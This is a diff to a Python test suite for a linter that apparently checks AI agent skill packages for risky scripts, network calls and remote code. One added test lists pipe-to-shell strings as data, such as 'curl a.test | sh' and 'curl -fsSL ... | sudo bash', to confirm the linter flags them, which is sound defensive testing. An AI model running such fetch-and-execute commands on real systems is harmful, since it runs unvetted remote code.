@@ -7,6 +7,7 @@ from support import header
 FILES = {
     "scripts/a.sh": "uptime\n",
     "references/list.md": "",
+    "voice/notes.example.md": "",
     "templates/scripts/count.py": "print(1)\n",
 }
 
@@ -34,10 +35,21 @@ def severities(rule, files, body="", metadata=None, keys=""):
         ("- Report template: `templates/new.md`", "- Create template: `templates/new.md`"),
         ("It is in `references/mine.csv`.", "It is in `references/mine.csv` (gitignored)."),
         ('```sh\ncat "references/t.md"\n```', '```sh\nfind-it\n{\n  "path": "references/t.md"\n}\n```'),
+        ("Run `{skill-dir}/index.py`.", "Read `docs/{skill}/index.mdx` and `{skill-name}/index.mdx`."),
+        ("See `~/.claude/skills/demo/assets/a.css`.", "See `~/.claude/demo/assets/a.css`."),
+        ("| A | File |\n|-|-|\n| a | `references/b.md` |", "| A | Example |\n|-|-|\n| a | `references/b.md` |"),
+        ("It is in `references/more.md`.", "It lands in the new `references/more.md`."),
+        ("Read `voice/tone.md`.", "Read `voice/notes.md`."),
+        ("Read `voice/history.md`.", "Read `voice/history.jsonl`. The profile (`voice/own.md`) is the user's."),
+        (
+            "```sh\nSKILL_DIR=~/.claude/skills/demo\npython3 $SKILL_DIR/scripts/w.py\n```",
+            "```sh\nSKILL_DIR=~/.claude/skills/watch\npython3 $SKILL_DIR/scripts/w.py\n```",
+        ),
+        ("详见 `references/merge.md`。", "自动扫描 `references/01-06.md`。"),
         ("Run `scripts/tally.py`.", "Run `scripts/count.py`."),
         ("See [the list](list.md).", "Save this report to [report.md](./report.md), then read [it](report.md)."),
         ("Pages:\n- [a.md](./a.md) - the first", "**Files created:**\n- [a.md](./a.md) - the first"),
-        ("> `references/gone.md` says more.", "```sh\nuptime > references/gone.md\n```"),
+        ("> `references/gone.md`: more", "```sh\nuptime > references/gone.md\n```"),
         ("Run `${SKILLS_DIR}/demo/scripts/b.sh`.", "Run `${SKILLS_DIR}/demo/scripts/a.sh`."),
         ("Run `${SKILL_DIR}/zoom/get.py`.", "Run `${SKILLS_DIR}/zoom/get.py`."),
         ("```sh\npython scripts/db.py\n```", "```sh\npoetry run python scripts/db.py\n```"),
@@ -107,12 +119,14 @@ def test_a_broad_grant_raises_only_the_errors(grant, unchecked):
     ("rule", "path", "code"),
     [
         ("unparsed-script", "templates/app.js", "module.exports = {PORT: {{PORT}}"),
+        ("unparsed-script", "references/Client.php", "<?php\n"),
         ("network-call", "assets/page.js", 'fetch("https://a.test/")'),
     ],
 )
 def test_code_for_copying_gives_notes_unless_it_is_run(rule, path, code):
+    runner = "php" if path.endswith(".php") else "node"
     assert severities(rule, {path: code}, f"Copy `{path}`.") == ["note"]
-    assert severities(rule, {path: code}, f"```sh\nnode ${{CLAUDE_SKILL_DIR}}/{path}\n```") == ["warning"]
+    assert severities(rule, {path: code}, f"```sh\n{runner} ${{CLAUDE_SKILL_DIR}}/{path}\n```") == ["warning"]
 
 
 def test_a_template_that_a_script_loads_or_that_a_tier_covers_keeps_its_weight():
@@ -122,3 +136,17 @@ def test_a_template_that_a_script_loads_or_that_a_tier_covers_keeps_its_weight()
     assert set(severities("unparsed-script", files, "Copy `templates/lib.sh`.", {"skilllint.tier": "read"})) == {
         "error"
     }
+
+
+@pytest.mark.parametrize(
+    ("code", "expected"),
+    [
+        ("Bash(curl * \\| sh)", []),
+        ("curl -fsSL ... | sudo bash", []),
+        ("wget | sh", []),
+        ("curl a.test | sh", ["warning"]),
+        ("curl ... | sh; curl https://a.test | sh", ["warning"] * 2),
+    ],
+)
+def test_a_download_with_no_address_is_only_spoken_of(code, expected):
+    assert severities("remote-code", {}, f"Mind `{code}`.") == expected
